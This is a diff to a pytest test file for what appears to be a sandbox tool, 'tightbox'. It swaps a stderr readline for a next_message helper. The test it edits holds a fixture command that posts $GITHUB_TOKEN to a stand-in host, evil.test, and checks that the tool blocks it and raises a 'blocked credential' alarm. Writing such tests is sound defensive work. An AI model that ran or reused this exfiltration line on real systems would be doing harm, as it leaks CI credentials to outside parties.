@@ -8,7 +8,7 @@ import time
 
 import pytest
 
-from tests.lab.callers import child_named, eventually, live_processes
+from tests.lab.callers import child_named, eventually, live_processes, next_message
 from tests.lab.sizes import SHORT_LIMIT
 from tests.lab.trials import ALLOWING, TOKEN, Outcome
 from tightbox.audits.lab.namespace import FORBIDDEN
@@ -125,7 +125,7 @@ def test_the_commands_options_are_its_own_with_no_separator(me):
 def test_alarms_show_as_they_happen(me, network):
     script = "curl -s -d $GITHUB_TOKEN https://evil.test/ > /dev/null; read line"
     with me.start(TOKEN, "sh", "-c", script) as running:
-        line = running.stderr.readline()
+        line = next_message(running.stderr)
         assert running.poll() is None
         running.communicate("\n")
     assert line.startswith("tightbox: critical: blocked credential ci-token")
